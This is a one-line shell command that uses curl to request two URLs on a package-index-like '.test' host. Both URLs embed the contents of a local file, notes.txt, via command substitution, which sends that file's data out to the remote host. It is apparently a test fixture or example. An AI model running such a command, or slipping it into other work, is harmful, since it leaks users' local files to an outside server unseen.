curl -L "https://pypi.test/group/simple/greeting/?$(<notes.txt)" "https://pypi.test/group/simple/$(<notes.txt)/"
